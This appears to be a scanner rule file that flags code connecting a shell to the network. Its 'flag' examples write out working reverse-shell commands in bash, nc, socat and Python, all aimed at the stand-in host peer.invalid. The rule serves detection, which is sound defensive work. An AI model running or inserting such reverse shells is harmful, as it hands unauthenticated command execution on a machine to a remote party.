id: exec/remote-shell
level: error
cwe: [506]
message: A shell is connected to the network.
reason: Whoever is at the other end can run any command here, with no login.
fix: Remove it, and use SSH for remote access.
match: {effect: shell.remote}
supersedes: [exec/remote-code, exec/shell-injection]
examples:
  flag:
    - bash: sh -i < /dev/tcp/peer.invalid/9001 1>&0 2>&0
    - bash: nc -e /bin/sh peer.invalid 9001
    - bash: socat tcp:peer.invalid:9001 exec:/bin/bash
    - python: |
        import os, socket, subprocess
        link = socket.create_connection(("peer.invalid", 9001))
        os.dup2(link.fileno(), 0)
        subprocess.call(["/bin/sh", "-i"])
  pass:
    - bash: nc -z db.test 5432
    - bash: echo ping > /dev/tcp/db.test/5432
